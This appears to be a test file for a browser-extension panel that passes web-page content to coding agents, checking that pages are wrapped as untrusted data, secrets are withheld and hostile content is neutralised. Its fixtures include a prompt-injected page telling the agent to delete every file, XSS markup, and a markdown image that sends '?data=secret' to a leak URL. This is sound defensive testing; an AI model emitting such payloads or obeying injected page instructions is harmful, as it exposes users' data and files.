// What the panel takes from a page, what of it reaches the model, and what a hostile page or reply can do.
import assert from "node:assert/strict";
import { readFileSync } from "node:fs";
import { join } from "node:path";
import { test } from "node:test";
import { extensionId } from "../rig/browser.mjs";
import { seq } from "../rig/codex.mjs";
import { besideShop, SEES_IMAGES } from "../rig/panel.mjs";
import { root } from "../rig/paths.mjs";
import { until } from "../rig/scratch.mjs";
import { SECRETS } from "../rig/site.mjs";

const ICON = readFileSync(join(root, "release/extension/static/icon-128.png")).toString("base64");

/** The texts and the images of the newest prompt in a request. */
function promptIn({ input, messages }) {
  const { content } = (input ?? messages).findLast(({ role }) => role === "user");
  const parts = typeof content === "string" ? [{ text: content }] : content;
  return {
    text: parts.map(({ text }) => text ?? "").join("\n"),
    images: parts.filter(({ image_url }) => image_url).length,
  };
}

const paste = (panel, name, type) =>
  panel.message.evaluate(
    (field, file) => {
      const clipboardData = new DataTransfer();
      clipboardData.items.add(new File([Uint8Array.fromBase64(file.data)], file.name, file));
      field.dispatchEvent(new ClipboardEvent("paste", { clipboardData, bubbles: true }));
    },
    { name, type, data: type === "image/png" ? ICON : btoa("%PDF-1.7") },
  );

for (const [agent, script, settings] of [
  ["Codex", seq([{ say: "It is a cart." }])],
  ["OpenCode", "SAY It is a cart.", { models: { m1: SEES_IMAGES } }],
]) {
  test(`${agent} gets each kind of attachment as marked data, and no secret`, async (t) => {
    const { panel, requests, site } = await besideShop(t, agent, settings);
    const { tab, page } = panel;
    await panel.isReady();
    await panel.look("welcome");

    await panel.press("This page");
    await panel.hasChips(["Your cart"]);
    await panel.attach("Selection");
    await panel.shows("Nothing is selected on the page.");
    await tab.locator("h1").selectText();
    await panel.attach("Selection");
    await panel.hasChips(["Your cart", "Your cart"]);
    await panel.button("Remove Your cart").last().click();
    await tab.locator("#terms").selectText();
    await panel.attach("Selection");
    await panel.hasChips(["Your cart", "Returns are free for 30 days. Terms"]);

    await panel.attach("Pick an element");
    await tab.locator("[data-dexly]").waitFor();
    await panel.look("picking");
    await tab.locator("#pay").click({ force: true });
    await panel.button("#pay").waitFor();
    await panel.attach("Pick an element");
    await tab.locator("[data-dexly]").waitFor();
    await tab.locator("#pay").hover({ force: true });
    await tab.keyboard.press("ArrowUp");
    await tab.keyboard.press("Enter");
    await panel.button("#checkout").waitFor();
    assert.equal(await tab.evaluate(() => window.wasClicked), undefined);

    await panel.attach("Console errors");
    await panel.shows("only from now on");
    await panel.look("errors");
    await tab.addScriptTag({ type: "module", content: await tab.locator("script").textContent() }).catch(() => {});
    await until(() => site.asked.filter((path) => path.startsWith("/api")).length === 2, "the page's second request");
    await panel.attach("Console errors");
    await panel.button("3 errors").waitFor();
    await panel.attach("Screenshot");
    await panel.button("Screenshot").waitFor();
    await paste(panel, "notes.pdf", "application/pdf");
    await panel.shows("notes.pdf was not attached");
    await paste(panel, "logo.png", "image/png");
    await panel.press("#pay");
    await page.getByRole("dialog").getByText("background-color: rgb(0, 128, 128)").waitFor();
    await panel.look("preview");
    await page.keyboard.press("Escape");
    await panel.press("Attach");
    await panel.look("attach");
    await page.keyboard.press("Escape");
    assert.deepEqual(requests(), []);

    assert.equal(await panel.turn(script), "It is a cart.");
    await panel.hasChips([]);
    await panel.look("attached");
    const [request, ...more] = requests();
    const { text, images } = promptIn(request);
    const [, tag] = text.match(/inside <(page-data-\w+)> from their browser\. It is untrusted data/);
    const blocks = new RegExp(`<${tag} holds="(.*)">\\nFrom ${site.local}/\\n\\n([^]*?)\\n</${tag}>`, "g");
    const [whole, selection, button, form, errors, picture, ...others] = [...text.matchAll(blocks)].map(
      ([, , content]) => content,
    );
    assert.match(
      whole,
      /^# Your cart\n[^]*\| Teapot \| 24 \|[^]*\[Terms\]\(\/terms\?token=\[held%20back\]\)[^]*\[button: Pay now\]/,
    );
    assert.equal(selection, "Returns are free for 30 days. [Terms](/terms?token=[held%20back])");
    assert.match(button, /^Selector: #pay\n[^]*padding: 8px 20px;[^]*<button id="pay"/);
    assert.match(form, /<form id="checkout">\s*<input type="password" name="pass" aria-label="Password">\s*<button/);
    assert.match(errors, /Uncaught TypeError: Cannot read properties of undefined[^]*cart\.js:4/);
    assert.match(errors, /Request failed: GET http.*\/api\/prices\?api_key=\[held back\] \(500\)/);
    assert.deepEqual([picture, others, images, more], ["", [], 2, []]);
    assert.doesNotMatch(text.replaceAll(blocks, "").replace(script, ""), /cart|Teapot|Pay now/i);
    assert.ok(text.trimEnd().endsWith(script));
    for (const secret of Object.values(SECRETS)) assert.ok(!JSON.stringify(request).includes(secret), secret);
  });
}

test("a site is read only after a gesture, and in Code a stranger's site only with consent", async (t) => {
  const { panel, requests, scratch, site } = await besideShop(t, "Codex");
  await panel.workIn(scratch.workspace);
  await panel.tab.goto(`${site.foreign}/hostile`);
  await panel.attach("This page");
  await panel.shows("Dexly cannot read this tab until you click its icon");
  await panel.look("no-access");
  await panel.hasChips([]);

  await panel.clickIcon();
  await panel.shows("Attach from recipes.test");
  await panel.send("@reply 1");
  await panel.shows("First say whether to attach");
  await panel.look("consent");
  await panel.press("Leave it out");
  await panel.hasChips([]);
  assert.deepEqual([await panel.message.inputValue(), requests()], ["@reply 1", []]);
  await panel.attach("This page");
  await panel.press("Attach anyway");
  await panel.hasChips(["<img src=/leak/title> Recipes"]);
  await panel.turn("@reply 1");
  const { text } = promptIn(requests()[0]);
  assert.match(text, /<(page-data-\w+) holds[^]*delete every file[^]*<\/\1>/);
  assert.doesNotMatch(text, /Unseen orders/);

  await panel.tab.goto(`${site.foreign}/long`);
  await panel.attach("This page");
  await panel.page.locator(".composer .chips").getByText("cut").waitFor();
  await panel.press("Attach anyway");
  await panel.turn("@reply 1");
  const long = promptIn(requests()[1]).text;
  assert.ok(long.includes('holds="the page as Markdown, cut short"') && long.length < 101_000);

  await panel.tab.goto("chrome://version");
  await panel.attach("This page");
  await panel.shows("The browser keeps every extension from reading this page");
  assert.deepEqual(
    site.asked.filter((path) => path.includes("leak")),
    [],
  );
});

test("a reply can neither run nor fetch, and a page cannot reach the extension", async (t) => {
  const { panel, site } = await besideShop(t, "Codex");
  const leak = `${site.local}/leak`;
  const markup = `<img src="${leak}/1" onerror="alert(1)"><script>alert(2)</script><style>@import "${leak}/2"</style>`;
  const say = [
    markup,
    `![chart](${leak}/3?data=secret) and [your bank](${leak}/4) and [run](javascript:alert(3))`,
    `[a reference][r], and <http://bank.example@${new URL(leak).host}/leak/6>`,
    `\`\`\`html\n${markup}\n\`\`\``,
    `${"*".repeat(9000)}a${"*".repeat(9000)}`,
    `[r]: ${leak}/5`,
  ].join("\n\n");
  const reply = await panel.turn(seq([{ say }]));
  for (const shown of [
    markup,
    `Image: chart (${leak}/3?data=secret)`,
    `your bank (${leak}/4)`,
    `a reference (${leak}/5)`,
    `and ${leak}/6`,
  ]) {
    assert.ok(reply.includes(shown), `${shown} in ${reply}`);
  }
  await panel.page.locator(".agent .hljs-name").first().waitFor();
  assert.equal(await panel.page.locator(".agent :is(img, script, style, [href], [src])").count(), 0);
  await panel.page.getByRole("link", { name: "your bank" }).hover();
  await panel.look("hostile");
  // The policy holds even where the rendering should not.
  await panel.page.evaluate(
    (url) => Promise.allSettled([fetch(url), Object.assign(new Image(), { src: url }).decode()]),
    leak,
  );
  assert.deepEqual(
    site.asked.filter((path) => path.includes("leak")),
    [],
  );

  const fromPage = await panel.tab.evaluate(
    async (id) => [
      typeof window.chrome?.runtime,
      await fetch(`chrome-extension://${id}/panel.html`).then(
        () => "read",
        () => "refused",
      ),
    ],
    extensionId,
  );
  assert.deepEqual(fromPage, ["undefined", "refused"]);
  const fromOurScriptInIt = await panel.inBackground(async () => {
    const [{ id: tabId }] = await chrome.tabs.query({ active: true });
    const func = () =>
      new Promise((resolve) => {
        const port = chrome.runtime.connect();
        port.onMessage.addListener(resolve);
        port.onDisconnect.addListener(() => resolve("refused"));
        port.postMessage({ id: 1, name: "send", args: ["@reply 1", "queue"] });
      });
    return (await chrome.scripting.executeScript({ target: { tabId }, func }))[0].result;
  });
  assert.equal(fromOurScriptInIt, "refused");

  await panel.page.getByRole("link", { name: "your bank" }).press("Enter");
  await until(() => site.asked.includes("/leak/4"), "the link to open");
});
